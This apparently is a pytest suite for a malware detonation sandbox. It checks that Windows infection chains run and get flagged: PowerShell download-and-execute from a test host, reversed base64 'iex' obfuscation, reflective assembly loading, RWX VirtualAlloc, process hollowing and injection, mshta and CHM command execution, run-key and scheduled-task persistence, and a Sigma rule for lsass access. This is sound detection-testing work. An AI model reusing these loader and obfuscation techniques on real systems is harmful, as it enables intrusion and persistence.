"""What lets a Windows infection run to its end: PowerShell, .NET, script hosts, system tools, tasks and injection."""
import hashlib
import json
import subprocess

import pytest

from appliance import MARKER, PROGRAMS
from chains import CHAINS, FETCH_AND_RUN, encoded, serving
from test_windows import ACTS, GUARD, HERE, RUN, SYSTEM, family, names, registry

pytestmark = [pytest.mark.long, pytest.mark.any_engine, pytest.mark.usefixtures("windows_image")]

PUBLIC = "C:\\users\\Public\\"
POWERSHELL_GUARD = f"if ($env:{MARKER} -ne 1) {{ exit 99 }}\r\n"


def digest(name):
    return hashlib.sha256((PROGRAMS / name).read_bytes()).hexdigest()


def serious(run):
    return names(run, ["informational", "low"])


def lines(run):
    return run.stdout.split("\r\n")[:-1]


def test_a_shortcut_leads_through_powershell_and_dotnet_to_a_run_key(appliance):
    run = appliance.detonate(*CHAINS["shortcut"](appliance))
    assert family(run) == [(None, "sample", f"{SYSTEM[64]}WindowsPowerShell\\v1.0\\powershell.exe"),
                           (1, "spawn", f"{PUBLIC}loader.exe")]
    assert [(row["language"], row["source"], row["text"]) for row in run.report["scripts"]] == [
        ("powershell", "argument", FETCH_AND_RUN)]
    assert [(row["url"], row["process"]) for row in run.network["http"]] == [("http://stage.test/loader.exe", 1)]
    assert list(run.changes()) == [f"{PUBLIC}loader.exe"]
    assert [(row["sha256"], row.get("in_memory"), row["process"]) for row in run.report["dropped"]] == [
        (digest("loader.exe"), None, 1), (digest("stage.exe"), "assembly", 2)]
    assert registry(run) == [("set", RUN, "Updater", f"{PUBLIC}updater.exe", 2)]
    assert serious(run) == {"powershell_encoded", "powershell_hidden", "assembly_loaded", "run_key",
                            "run_key_hidden_program"}
    assert (run.verdict, run.report["windows"]["obstacles"]) == ("malicious", [])


def test_an_application_leads_through_certutil_to_a_task_an_hour_later(appliance):
    run = appliance.detonate(*CHAINS["application"](appliance))
    assert family(run) == [(None, "sample", f"{SYSTEM[64]}mshta.exe"), (1, "spawn", f"{SYSTEM[64]}certutil.exe"),
                           (1, "spawn", f"{SYSTEM[64]}certutil.exe"), (1, "spawn", f"{SYSTEM[64]}schtasks.exe"),
                           (4, "task", f"{PUBLIC}payload.exe")]
    assert 3500 < run.processes[4]["t"] < 3700 and run.processes[4]["exit"] == 42
    assert "CreateFileA" in [call["name"] for call in run.report["windows"]["calls"] if call["process"] == 5]
    assert run.files[f"{PUBLIC}payload.exe"]["sha256"] == digest("payload.exe")
    assert [path.removeprefix(PUBLIC) for path in run.changes()] == [
        "payload.txt", "payload.exe", f"{SYSTEM[64]}tasks\\Later", "payload-ran.txt"]
    assert run.report["persistence"] == [
        {"kind": "task", "path": "Later", "command": f"{PUBLIC}payload.exe", "fired": True}]
    assert (run.verdict, registry(run), run.report["windows"]["obstacles"]) == ("malicious", [], [])


def test_hollowing_names_both_processes_and_gives_the_payload(appliance):
    run = appliance.detonate(*CHAINS["hollowing"](appliance))
    [injection] = run.report["windows"]["injections"]
    assert (injection["technique"], injection["process"], injection["target"], injection["steps"]) == (
        "hollowing", 1, 2, ["unmap", "write_image", "write", "context"])
    assert run.report["signatures"][0]["evidence"][0]["text"] == (
        f"inject.exe into {SYSTEM[64]}hostname.exe, by hollowing")
    assert run.files[f"{PUBLIC}payload-ran.txt"]["processes"] == [2] and run.actions() == []
    carved = [row for row in run.report["dropped"] if row.get("in_memory") == "image"]
    assert digest("payload.exe") in [row["sha256"] for row in carved] and {row["process"] for row in carved} == {1, 2}
    assert (run.verdict, serious(run)) == ("malicious", {"process_hollowed"})
    exported = json.loads(appliance.call("export", run.folder, "--format", "cuckoo").stdout)
    [call] = [call for call in exported["behavior"]["processes"][0]["calls"] if call["api"] == "VirtualAllocEx"]
    assert (call["arguments"]["process"], call["arguments"]["protection"], call["status"]) == (
        f"{SYSTEM[64]}hostname.exe", "0x40", 1)


@pytest.mark.parametrize("how, technique", [
    ("thread", "remote-thread"), ("apc", "apc"), ("context", "thread-hijack"), ("write", "write")])
def test_each_way_into_another_process_is_told_apart(appliance, how, technique):
    run = appliance.detonate(PROGRAMS / "inject.exe", "--", how)
    assert [(row["technique"], row["target"]) for row in run.report["windows"]["injections"]] == [(technique, 2)]
    assert run.run["exit_code"] == (0 if how == "write" else 42)


def test_what_code_does_in_one_of_windows_processes_is_the_injectors(appliance):
    run = appliance.detonate(PROGRAMS / "inject.exe", "--", "resident", "explorer.exe")
    assert [(row["target"], row["target_name"]) for row in run.report["windows"]["injections"]] == [
        (None, f"{SYSTEM[64]}explorer.exe")]
    assert run.files["C:\\absent.txt"]["processes"] == [1]
    assert "DeleteFileA" in [call["name"] for call in run.report["windows"]["calls"]]


def test_powershell_unwraps_itself_and_finds_windows(appliance):
    inner = f"iex ([Text.Encoding]::Unicode.GetString([Convert]::FromBase64String('{encoded('$env:USERNAME')}')))"
    script = POWERSHELL_GUARD + f"""iex (-join '{inner[::-1].replace("'", "''")}'[-1..-{len(inner)}])
(Get-WmiObject Win32_OperatingSystem).Caption
Set-ItemProperty HKCU:\\Software A b
(Invoke-WebRequest https://stage.test/a.txt).Content
(New-Object -ComObject WScript.Shell).CurrentDirectory
"""
    run = appliance.detonate(appliance.file("a.ps1", script), *serving(appliance, "a.txt", "served"))
    assert lines(run) == ["user", "Microsoft Windows 10 Pro", "served", HERE[:-1]]
    assert [(row["layer"], row["text"]) for row in run.report["scripts"]][1:3] == [(2, inner), (3, "$env:USERNAME")]
    assert registry(run) == [("set", "HKCU\\Software", "A", "b", 1)] and not run.changes()
    assert run.report["windows"]["obstacles"] == []


def test_a_download_that_is_loaded_from_memory_is_kept(appliance):
    script = ("$bytes = (New-Object Net.WebClient).DownloadData('http://stage.test/a.dat')\r\n"
              "[Reflection.Assembly]::Load($bytes).EntryPoint.Invoke($null, $null)\r\n")
    run = appliance.detonate(appliance.file("a.ps1", script),
                             *serving(appliance, "a.dat", (PROGRAMS / "stage.exe").read_bytes()))
    assert [(row["sha256"], row["in_memory"]) for row in run.report["dropped"]] == [(digest("stage.exe"), "assembly")]
    assert {"download_loaded", "run_key"} <= names(run)


def test_powershell_compiles_and_calls_windows(appliance):
    script = """$block = { Add-Type -PassThru -Name Native -MemberDefinition `
    '[DllImport("kernel32")] public static extern IntPtr VirtualAlloc(int a, int b, int c, int d);' }
(& $block)::VirtualAlloc(0, 4096, 0x3000, 0x40) -ne 0
"""
    run = appliance.detonate(appliance.file("a.ps1", script))
    assert (lines(run), serious(run), len(run.report["scripts"])) == (["True"], {"script_makes_code"}, 1)


def test_what_powershell_7_lacks_is_not_clean(appliance):
    run = appliance.detonate(appliance.file("a.ps1", "try { Get-EventLog System } catch {}\r\n"))
    assert run.verdict == "inconclusive" and "Get-EventLog" in run.caveats()


def test_a_dotnet_program_has_its_metadata_read(appliance):
    run = appliance.detonate(PROGRAMS / "loader.exe")
    assert (run.run["exit_code"], run.stdout) == (5, "loaded the stage")
    assert run.report["static"]["pe"]["assembly"]["types"] == ["Samples.Loader"]
    assert "IsDebuggerPresent" in [call["name"] for call in run.report["windows"]["calls"]]


def test_script_hosts_have_what_droppers_lean_on(appliance):
    job = f"""<job><script language="VBScript">
If CreateObject("WScript.Shell").ExpandEnvironmentStrings("%{MARKER}%") <> "1" Then WScript.Quit 99
Set request = CreateObject("MSXML2.XMLHTTP")
request.Open "GET", "http://stage.test/a.txt", False
request.Send
Set stream = CreateObject("ADODB.Stream")
stream.Type = 1 : stream.Open : stream.Write request.responseBody : stream.SaveToFile "a.txt", 2
WScript.Sleep 100000
For Each system In GetObject("winmgmts:\\\\.\\root\\cimv2").ExecQuery("select * from Win32_OperatingSystem")
    Execute "WScript.Echo " & "system.Caption"
Next
GetObject("winmgmts:Win32_Process").Create "cmd /c exit 3"
</script><script language="JScript">
var request = new ActiveXObject("WinHttp.WinHttpRequest.5.1");
request.Open("GET", "https://stage.test/a.txt", false);
request.Send();
WScript.Echo(request.ResponseText);
</script></job>"""
    run = appliance.detonate(appliance.file("a.wsf", job), *serving(appliance, "a.txt", "served"))
    assert lines(run) == ["Microsoft Windows 10 Pro", "served"] and run.kept(f"{HERE}a.txt") == b"served"
    assert run.processes[1]["exit"] == 3 and run.processes[1]["t"] > 100
    assert (registry(run), run.report["windows"]["obstacles"]) == ([], [])


def test_system_tools_act(appliance):
    commands = ["curl -s -o a.txt http://stage.test/a.txt",
                "bitsadmin /transfer a https://stage.test/a.txt C:\\b.txt >nul",
                "tar -cf a.tar a.txt", "mkdir c", "tar -xf a.tar -C c", "expand a.cab d.txt >nul", "whoami",
                "wmic os get caption",
                'mshta vbscript:Execute("CreateObject(""WScript.Shell"").Run ""hostname"":close")']
    appliance.file("packed.txt", "served")
    subprocess.run(["gcab", "-c", "a.cab", "packed.txt"], cwd=appliance.scratch, check=True)
    run = appliance.detonate(appliance.file("a.bat", GUARD + "\r\n".join(commands)), "--with", "a.cab",
                             *serving(appliance, "a.txt", "served"))
    for path in f"{HERE}a.txt", "C:\\b.txt", f"{HERE}c\\a.txt", f"{HERE}d.txt":
        assert run.kept(path) == b"served"
    assert lines(run)[0].endswith("\\user") and "Microsoft Windows 10 Pro" in run.stdout
    assert [process["exe"].rsplit("\\")[-1].removesuffix(".exe") for process in run.processes] == (
        "cmd curl bitsadmin tar tar expand whoami wmic mshta hostname".split())
    assert (registry(run), run.report["windows"]["obstacles"]) == ([], [])


@pytest.mark.parametrize("name", ["add-in.xll", "panel.cpl"])
def test_an_add_in_is_called_where_windows_would(appliance, name):
    run = appliance.detonate(PROGRAMS / name)
    assert list(run.changes()) == [f"{PUBLIC}called.txt"]
    assert [row["name"] for row in run.report["windows"]["libraries"]] == [HERE + name]


def test_a_registry_file_is_imported(appliance):
    text = 'Windows Registry Editor Version 5.00\r\n\r\n[HKEY_CURRENT_USER\\Software]\r\n"A"="b"\r\n'
    run = appliance.detonate(appliance.file("a.reg", text.encode("utf-16")))
    assert (registry(run), run.verdict) == ([("set", "HKCU\\Software", "A", "b", 1)], "clean")


@pytest.mark.parametrize("name, text", [
    ("a.reg", 'Windows Registry Editor Version 5.00 \n\n[HKEY_CURRENT_USER\\Software]\n"A"="b"\n'),
    ("a.bat", "echo REGEDIT5>b.reg\r\nreg import b.reg\r\nexit 0\r\n")])
def test_a_registry_file_that_wine_passes_over_is_not_clean(appliance, name, text):
    run = appliance.detonate(appliance.file(name, text))
    assert run.verdict == "inconclusive" and "Wine imported nothing from its registry file" in run.caveats()


def test_a_screen_saver_is_told_to_show_itself(appliance):
    run = appliance.detonate(appliance.file("a.scr", (PROGRAMS / "idle-64.exe").read_bytes()))
    assert run.processes[0]["argv"] == [f"{HERE}a.scr", "/S"]


def test_a_service_is_started_as_one(appliance):
    run = appliance.detonate(PROGRAMS / "service.exe")
    assert family(run) == [(None, "sample", f"{HERE}service.exe"), (1, "service", "C:\\ProgramData\\service.exe")]
    assert [row["process"] for row in run.report["windows"]["mutexes"]] == [2]


def test_a_help_file_runs_its_shortcut(appliance):
    appliance.file("a.but", '\\cfg{chm-head-end}{<object id="x" classid="clsid:adb880a6-d8ff-11cf-9377-00aa003b7a11">'
                   '<param name="Command" value="ShortCut"><param name="Item1" value=",cmd.exe,/c exit 3"></object>'
                   "<script>x.Click();</script>}\n\n\\C{a} A\n\nText.\n")
    subprocess.run(["halibut", "--chm=a.chm", "a.but"], cwd=appliance.scratch, check=True)
    run = appliance.detonate("a.chm")
    assert (run.processes[0]["exe"].rsplit("\\")[-1], run.processes[1]["exit"]) == ("hh.exe", 3)


def test_the_user_presses_the_default_button_and_moves_the_mouse(appliance):
    run = appliance.detonate(ACTS, "--", "question")
    assert [row["name"] for row in run.report["windows"]["pressed"]] == ["Yes"]
    assert run.kept(f"{HERE}answer.txt") == b"yes, and it moved"


def test_a_flood_of_calls_is_folded_and_said_to_be_cut(appliance):
    run = appliance.detonate(ACTS, "--", "calls")
    assert [(row["name"], row["arguments"], row["count"]) for row in run.report["windows"]["calls"]] == [
        ("GetModuleHandleA", {"name": "kernel32.dll"}, 500)]
    assert run.run["truncated"] == ["API functions whose later calls were not recorded: 1"]


def test_an_encoded_script_is_decoded(appliance):
    run = appliance.detonate(appliance.file("a.vbe", "#@~^DgAAAA==\tUm.bwDRp!kD~G9AQAAA==^#~@"))
    assert (run.run["exit_code"], run.report["scripts"][0]["text"]) == (7, "WScript.Quit 7")


def test_sysmon_categories_have_their_fields(appliance):
    library = hashlib.sha256((PROGRAMS / "library-64.dll").read_bytes()).hexdigest().upper()
    selections = {
        "image_load": f"ImageLoaded|endswith: '\\b.dll', Signed: 'false', Hashes|contains: SHA256={library}",
        "create_remote_thread": "SourceImage|endswith: '\\inject.exe', StartFunction: LoadLibraryA",
        "process_access": "TargetImage|endswith: '\\lsass.exe', GrantedAccess: '0x410'",
        "pipe_created": "PipeName: '\\notes', Image|endswith: '\\invoke.exe'"}
    rules = appliance.file("own.yml", "---\n".join(
        f"title: {name}\nname: {name}\nlevel: low\nlogsource: {{product: windows, category: {name}}}\n"
        f"detection: {{it: {{{selection}}}, condition: it}}\n" for name, selection in selections.items()))
    sample = appliance.file("a.bat", f"{GUARD}copy library-64.dll b.dll\r\ninvoke.exe kernel32 LoadLibraryA b.dll\r\n"
                            "inject library\r\ninject open lsass.exe\r\n"
                            "invoke.exe kernel32 CreateNamedPipeA \\\\.\\pipe\\notes 3 0 1 0 0 0 0\r\n")
    brought = [word for name in ("library-64.dll", "invoke.exe", "inject.exe") for word in ("--with", PROGRAMS / name)]
    assert selections.keys() <= names(appliance.detonate(sample, "--sigma", rules, *brought))
